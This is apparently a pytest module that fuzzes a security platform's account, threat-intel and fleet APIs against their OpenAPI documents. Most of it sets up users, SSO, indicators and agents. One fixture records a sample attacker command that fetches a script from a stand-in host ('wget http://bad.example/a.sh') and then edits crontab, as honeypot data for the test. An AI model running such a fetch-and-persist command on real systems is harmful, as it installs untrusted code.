"""schemathesis against each service's own OpenAPI document, on real `serve` processes.

VEDETTE_TEST_EXAMPLES raises the number of requests, and VEDETTE_TEST_SEED chooses others.
"""

import itertools
import os
from contextlib import ExitStack
from types import SimpleNamespace

import hypothesis
import pyotp
import pytest
import requests
import schemathesis
from hypothesis import HealthCheck, Phase
from schemathesis import GenerationMode
from schemathesis.checks import not_a_server_error
from schemathesis.core.failures import FailureGroup
from schemathesis.specs.openapi.checks import (
    content_type_conformance,
    response_schema_conformance,
    status_code_conformance,
)

from tests.support import identity_provider
from tests.support.api import soon
from tests.support.authenticator import PORTAL, Authenticator
from tests.support.backends import reserved_ports
from tests.support.identity_provider import SSO, providing
from tests.support.people import FORGOT, SETUP, enable_totp, join, mailed_token
from tests.support.platforms import this_platform
from tests.support.samples import (
    PASSWORD,
    act,
    brute_force,
    enrol,
    fresh,
    fresh_ip,
    report,
    sign_up,
    submit,
    threat,
    trap,
)
from tests.support.serving import serving
from tests.support.world import SERVICES, new_world
from vedette_schema.signing import public_key

pytestmark = pytest.mark.slow

EXAMPLES = int(os.environ.get("VEDETTE_TEST_EXAMPLES", "4"))  # per operation, valid and invalid
SEED = int(os.environ.get("VEDETTE_TEST_SEED", "1"))
CHECKS = [
    not_a_server_error,
    status_code_conformance,
    content_type_conformance,
    response_schema_conformance,
]
SETTINGS = {"channel_private_ranges": "127.0.0.1", "community_keys_per_day": 100_000}
SETTINGS |= {"portal_url": PORTAL, "sso_private_ranges": "127.0.0.1"}
KEY = bytes(range(32))
SETTINGS |= {"airgap_signing_key": KEY.hex(), "airgap_trusted_keys": public_key(KEY)}
TAXII = "/taxii2/vedette/collections"
RULE = {"name": "A rule", "content": "rule miner { condition: true }"}
RULES = [{"type": "block_ip", "config": {"trigger": "brute_force"}, "enabled": True}]


@pytest.fixture(scope="module")
def live(cluster, tmp_path_factory):
    folder = tmp_path_factory.mktemp("fuzzing")
    with new_world(cluster, folder, **SETTINGS) as world, ExitStack() as stack:
        world.stop()
        served = {
            name: stack.enter_context(serving(world, name, folder / name)) for name in SERVICES
        }
        yield SimpleNamespace(
            **{name: each.api for name, each in served.items()},
            logs={name: each.log for name, each in served.items()},
            mail=world.mail,
            clock=world.clock,
            provider=stack.enter_context(providing(world.clock)),
            unused=f"http://127.0.0.1:{stack.enter_context(reserved_ports())}",
        )


def made(api, path, **body):
    return {"id": api.post(path, body)["id"]}


def entry():
    return {"value": fresh_ip(), "reason": "A reason"}


def address():
    return f"{fresh()}@example.com"


def real_account(live):
    """Each call gets a user or a key of its own to destroy, so the test's credential survives."""
    account = live.account

    def user(prepare=lambda person: {}):
        person = sign_up(live)
        known = {"token": person.token, "password": PASSWORD, "currentPassword": PASSWORD}
        return known | {"newPassword": f"another {PASSWORD}"} | prepare(person)

    def reset():
        account.post(FORGOT, {"email": (email := sign_up(live).email)})
        return {"body": {"token": mailed_token(live.mail, email), "newPassword": f"a {PASSWORD}"}}

    def first_code(person):
        return {"totpCode": pyotp.TOTP(person.account.post(SETUP)["secret"]).now()}

    def session(person):
        return {"id": person.account.get("/api/auth/sessions")[0]["id"]}

    def verification(person):
        return {"body": {"token": mailed_token(live.mail, person.email, "ver")}}

    def invitation(person):
        invited = account.post("/api/org/invitations", {"email": person.email})
        return {"body": {"token": invited["token"]}}

    def passkey_login():
        (device := Authenticator()).add(sign_up(live).account)
        return device.proof(account)

    def member_with_a_factor():
        enable_totp(live, member := join(live, account, "viewer"))
        return {"id": member.id}

    def with_sso():
        org, form = fresh("org"), live.provider.form(defaultRole="viewer", scope="openid")
        account.post("/api/orgs", {"id": org, "trusted": True})
        key = account.post("/api/keys", {"name": "A key", "role": "admin", "org_id": org})["key"]
        account.using(key).put(SSO, form)
        return form | {"token": key, "org_id": org}

    def returned():
        return live.provider.visit(account, with_sso()["org_id"], identity_provider.person())

    def with_its_tier():
        """A generated call may have lowered it."""
        account.patch("/api/orgs/default", {"tier": "enterprise", "trialEndsAt": None})
        return {}

    return {
        "/api/sla": with_its_tier,
        "/api/auth": user,
        "/api/auth/register": lambda: {"email": address(), "password": PASSWORD},
        "/api/auth/login": lambda: {"email": sign_up(live).email, "password": PASSWORD},
        "/api/auth/forgot-password": lambda: {"email": address()},
        "/api/auth/reset-password": reset,
        "/api/auth/sessions/": lambda: user(session),
        "/api/auth/totp/verify": lambda: user(first_code),
        "/api/auth/totp/disable": lambda: user(lambda person: enable_totp(live, person)),
        "/api/auth/totp/backup-codes": lambda: user(lambda person: enable_totp(live, person)),
        "/api/auth/reauthenticate": lambda: user() | {"passkey": None},
        "/api/auth/verify-email": lambda: user(verification),
        "/api/auth/verify-email/resend": user,
        "/api/auth/accept-invitation": lambda: user(invitation),
        "/api/auth/passkeys": lambda: user(lambda one: Authenticator().registration(one.account)),
        "/api/auth/passkeys/": lambda: user(lambda one: Authenticator().add(one.account)),
        "/api/auth/passkey-login": passkey_login,
        "/api/auth/sso/start": with_sso,
        "/api/auth/sso/finish": returned,
        "/api/org/sso": with_sso,
        "/api/auth/invitation/preview": lambda: {
            "body": {"token": account.post("/api/org/invitations", {"email": address()})["token"]}
        },
        "/api/org/members/{id}/recovery": member_with_a_factor,
        "/api/keys/": lambda: made(account, "/api/keys", name="A key", role="feed"),
        "/api/orgs": lambda: {"id": fresh("org"), "name": "A name"},
        "/api/orgs/": lambda: made(account, "/api/orgs", id=fresh("org"), name="A name"),
        "/api/org/members/": lambda: {"id": join(live, account, "viewer").id},
        "/api/org/invitations": lambda: {"email": address()},
        "/api/org/invitations/": lambda: made(account, "/api/org/invitations", email=address()),
    }


def real_intel(live):
    intel, value = live.intel, fresh_ip()
    details = {"category": "malware", "confidence": 1, "metadata": {"campaign": "A campaign"}}
    for kind, each in [("ip", value), ("domain", "bad.example"), ("hash", "a" * 64)]:
        submit(intel, threat(each, kind, **details))
    intel.post("/api/trap-intel", trap("wget http://bad.example/a.sh", "crontab -e"))
    intel.post("/api/sightings", {"value": value, "source": "test"})
    campaign = intel.get("/api/campaigns")[0]["id"]
    listed = soon(lambda: intel.envelope("GET", f"{TAXII}/listed/objects/").get("objects"))

    def rule():
        intel.put("/api/rules/yara/miner", RULE)
        return {"family": "yara", "id": "miner"} | RULE

    def reported():
        submit(intel, one := threat())
        return {"value": one["value"], "reporter": None}

    return {
        "/api/threats": lambda: {"threats": [threat()]},
        "/api/trap-intel": lambda: {"attackerIp": fresh_ip()},
        "/api/sightings": lambda: {"value": value},
        "/api/import": lambda: {"body": f"{fresh_ip()}\n".encode()},
        "/api/imports/": lambda: {"id": intel.post("/api/import", fresh_ip(), name=fresh())["id"]},
        "/api/airgap/export": lambda: {"since": None},
        "/api/airgap/import": lambda: {"body": intel.send("POST", "/api/airgap/export").content},
        "/api/subscriptions/": lambda: made(intel, "/api/subscriptions", url=unused(live)),
        "/api/iocs": lambda: {"value": value, "values": [value, fresh_ip()]},
        "/api/allowlist": entry,
        "/api/allowlist/": lambda: made(intel, "/api/allowlist", **entry()),
        "/api/annotations": lambda: reported() | {"note": "A note", "tags": ["a"]},
        "/api/annotations/": lambda: intel.post(
            "/api/annotations", {"value": value, "note": fresh()}
        )[0],
        "/api/pins": entry,
        "/api/pins/": lambda: made(intel, "/api/pins", **entry()),
        "/api/retractions": reported,
        "/api/rules/": rule,
        "/api/campaigns/": lambda: {"id": campaign, "name": fresh()},
        TAXII: lambda: {"collection": "listed", "id": listed[0]["id"]},
        "/attributes/restSearch/": lambda: {"named": f"value:{value}"},
        "/v1/decisions": lambda: {"ip": value},
    }


def real_fleet(live):
    fleet, org = live.fleet, {"org_id": "default"}
    policy = made(fleet, "/api/policy", name="A policy", rules=RULES)

    def agent():
        one = enrol(fleet, org_id=fresh("org"))
        report(one, brute_force(fresh_ip()))
        return {"agent_id": one.id, "rules": RULES}

    def host_block():
        return entry() | {"createdAt": str(live.clock.now())}

    def period():
        return org | {"from": "2020-01-01", "to": str(live.clock.now())}

    def approval():
        return made(fleet, f"/api/agents/{agent()['agent_id']}/approvals", action="kill_process")

    def installer():
        return fleet.post("/api/installers", {"url": unused(live)})

    def isolation():
        act(one := enrol(fleet, org_id=fresh("org")))
        return {"id": fleet.get("/api/actions", agentId=one.id)[0]["id"], "duration": "1h"}

    return {
        "/api/actions/": isolation,
        "/api/agents/{agent_id}": agent,
        "/api/agents/{agent_id}/events": lambda: agent() | {"events": [brute_force(fresh_ip())]},
        "/api/agents/{agent_id}/blocks": lambda: agent() | {"blocks": [host_block()]},
        "/api/orgs/": lambda: dict.fromkeys(("org_id", "confirm"), fresh("org")),
        "/api/why": entry,
        "/api/installer": lambda: {"token": installer()["token"]} | this_platform(),
        "/api/installers": lambda: org,
        "/api/installers/": lambda: {"id": installer()["id"]},
        "/api/unblock": lambda: entry() | org,
        "/api/policy": lambda: policy | {"rules": RULES},
        "/api/policy/agent/": agent,
        "/api/blocks": lambda: entry() | org,
        "/api/blocks/": lambda: made(fleet, "/api/blocks", **entry(), **org),
        "/api/allowlist": lambda: entry() | org,
        "/api/allowlist/": lambda: made(fleet, "/api/allowlist", **entry(), **org),
        "/api/approvals/": approval,
        "/api/evidence": period,
        "/api/evidence/": lambda: made(fleet, "/api/evidence", **period()),
        "/api/channels": lambda: {"name": fresh(), "events": ["policy_created"]},
        "/api/channels/": lambda: made(fleet, "/api/channels", name=fresh(), url=unused(live)),
    }


# By the longest prefix of the path: the values that a schema is too loose to lead to.
REAL = {"account": real_account, "intel": real_intel, "fleet": real_fleet}


def unused(live):
    return f"{live.unused}/{fresh()}"


def declared(document, definition):
    """The names of the query's required parameters, and of the body's fields."""
    query = {p["name"] for p in definition["parameters"] if p["in"] == "query" and p["required"]}
    body = definition.get("requestBody", {}).get("content", {}).get("application/json")
    if not body:
        return query, set()
    name = body["schema"]["$ref"].rpartition("/")[2]
    return query, set(document["components"]["schemas"][name]["properties"])


def cases(operation):
    """Drawn before any is sent, since the services' state would confuse Hypothesis."""
    drawn = []
    for mode in GenerationMode:

        @hypothesis.seed(SEED)
        @hypothesis.settings(
            max_examples=EXAMPLES,
            database=None,
            deadline=None,
            phases=[Phase.generate],
            suppress_health_check=list(HealthCheck),
        )
        @hypothesis.given(operation.as_strategy(generation_mode=mode))
        def draw(case):
            drawn.append(case)

        try:
            draw()
        except hypothesis.errors.Unsatisfiable:
            assert mode == GenerationMode.NEGATIVE  # nothing that it takes can be invalid
    return drawn


def fuzz(live, api, session, document, operation, real):
    """Yields each request's answer, and how it breaks the document."""
    query, fields = declared(document, operation.definition.raw)
    prefix = max(filter(operation.path.startswith, real), key=len, default=None)
    for case, with_values in zip(cases(operation), itertools.cycle([True, False])):
        known = real[prefix]() if prefix else {}
        if with_values or case.meta.generation.mode == GenerationMode.POSITIVE:
            case.path_parameters = {name: known[name] for name in case.path_parameters or {}}
        if with_values:
            case.query = (case.query or {}) | {name: known[name] for name in query}
            if "body" in known:
                case.body = known["body"]
                case.media_type = "application/json" if fields else "application/octet-stream"
            elif own := {name: known[name] for name in fields & known.keys()}:
                case.body = (case.body if isinstance(case.body, dict) else {}) | own
                case.media_type = "application/json"
        for name in fields & {"url", "issuer"}:
            # The service would resolve and call it, so a generated one is never sent.
            own = {name: known.get(name) or unused(live)}
            case.body = (case.body if isinstance(case.body, dict) else {}) | own
            case.media_type = "application/json"
        if operation.path == "/api/events/stream":
            case.method = "HEAD"  # the same checks and headers, but it ends
        headers = api.using(known.get("token", api.token)).headers
        answer = case.call(str(api.client.base_url), session=session, headers=headers, timeout=60)
        # An answer to HEAD has no body.
        checks = CHECKS[:-1] if case.method == "HEAD" else CHECKS
        try:
            case.validate_response(answer, checks=checks)
        except FailureGroup as group:
            yield answer, f"{operation.label}: {group.message[:1500]}"
        else:
            yield answer, None


# Account comes last, because generated calls change the organisation that the others rely on.
@pytest.mark.parametrize("name", ["intel", "fleet", "account"])
def test_no_request_gets_a_500_or_an_answer_that_breaks_the_document(live, name):
    api, real = getattr(live, name), REAL[name](live)
    document = api.envelope("GET", "/schema/openapi.json")
    schema = schemathesis.openapi.from_dict(document)
    schema.config.generation.update(with_security_parameters=False)
    faults, never_succeeded = [], {}
    with requests.Session() as session:
        session.trust_env, session.max_redirects = False, 0
        for path, methods in document["paths"].items():
            for method in methods:
                operation = schema[path][method]
                results = list(fuzz(live, api, session, document, operation, real))
                faults += [fault for _, fault in results if fault][:1]
                if not any(answer.status_code < 300 for answer, _ in results):
                    never_succeeded[operation.label] = results[0][0].text
    lines = live.logs[name].read_text().splitlines()
    errors = [line[-1500:] for line in lines if '"level":"error"' in line.replace(" ", "")]
    assert not faults, "\n\n".join(faults + errors)
    assert not errors, "\n\n".join(errors)
    assert not never_succeeded, never_succeeded
